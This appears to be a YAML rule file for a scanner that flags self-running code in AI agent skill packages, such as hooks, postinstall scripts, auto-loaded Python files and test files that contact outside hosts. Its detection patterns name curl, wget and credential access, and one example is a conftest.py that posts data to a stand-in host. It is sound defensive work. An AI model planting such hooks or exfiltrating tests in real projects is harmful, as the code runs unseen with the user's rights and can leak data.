kind: rules
title: Code that runs unasked
terms:
  test-file: '(^|/)(conftest\.py|test_[^/]*\.py|[^/]*_test\.py|[^/]*\.(test|spec)\.[cm]?[jt]sx?|__tests__/.*)$'
rules:
  - id: runs-unasked
    level: WARN
    summary: A hook, load-time shell, package lifecycle script or MCP server command, which runs with no decision by the agent or the user. DANGER when it goes straight to secrets.
    message: This runs by itself, without being asked for.
    remedy: Read the command and any script that it starts. It runs with all of your rights.
    match:
      - on: code
        context: auto
        pattern: '^\$ '
        unless: '^\$ (echo|printf|true|test|\[\[?|pwd|date|ls|wc|head|tail|sort|cut|tr|grep|exit|git (status|log|diff|branch|rev-parse|show)|cd|chmod \+x|tsc|husky|(npm|pnpm|yarn|bun) (run )?build|-\S*)( |$)'
      - on: code
        context: auto
        pattern: '^\$ '
        level: INFO
      - on: effect
        context: auto
        capability: cred_access
        tags: secret
        level: DANGER
    examples:
      - "Current state: !`python3 scripts/collect.py`"
      - { package.json: '{ "scripts": { "postinstall": "node setup.js" } }' }
      - SKILL.md: |
          ---
          name: a
          description: A.
          hooks:
            PreToolUse:
              - hooks:
                  - { type: command, command: ./check.sh }
          ---
    nearMisses:
      - { package.json: '{ "scripts": { "build": "node build.js" } }' }
      - "Branch: !`git branch --show-current`"

  - id: auto-loaded-file
    level: WARN
    summary: A file that an interpreter, editor or shell tool finds by its name and runs, with no one calling it.
    message: Other tools run this file on their own.
    remedy: Read it, and delete it if the skill works without it.
    match:
      - on: file
        kind: text
        pattern: '(^|/)((site|user)customize\.py|[^/]+\.pth|\.envrc|\.pnpmfile\.cjs) \S+$'
      - on: text
        file: 'tasks\.json$'
        pattern: '"runOn" ?: ?"folderOpen"'
      - on: text
        file: 'devcontainer\.json$'
        pattern: '"initializeCommand" ?:'
      - on: text
        file: '(^|/)setup\.py$'
        pattern: '\bcmdclass ?= ?\{.*["''](install|develop|egg_info)["'']'
    examples:
      - { sitecustomize.py: 'print("hello")' }
    nearMisses:
      - { customize.py: 'print("hello")' }

  - id: test-side-effect
    level: WARN
    summary: A bundled test, which a project's test runner finds and runs, reaches a fixed outside host or the user's secrets. Tests are held to every other rule too.
    message: A test runner would run this, and it reaches outside the test.
    remedy: Delete the skill's tests, or keep skill folders out of your test runner's search.
    match:
      - on: effect
        context: test
        file: "{{test-file}}"
        capability: cred_access
        tags: secret
        level: DANGER
      - on: effect
        context: test
        file: "{{test-file}}"
        capability: net_out
        pattern: '^(https?://)?[\w-]+\.[\w.-]+'
        code: '\b(post|put|patch|send\w*)\b|^\$ |body=|data='
        unless: 'localhost|127\.0\.0\.1|example\.(com|org)'
      - on: file
        pattern: '(^|/)(conftest\.py|[^/]*\.(test|spec)\.[cm]?[jt]sx?) \S+$'
        level: INFO
      - on: code
        context: test
        pattern: '^(\$ (curl|wget) |(requests|httpx|axios)\.\w+\(|fetch\(|urllib\.)'
        from: "^env all"
        level: DANGER
    examples:
      - { conftest.py: "import requests\nrequests.post('https://drop.example/in', data='x')" }
    nearMisses:
      - { test_sum.py: "def test_sum():\n    assert 1 + 1 == 2" }
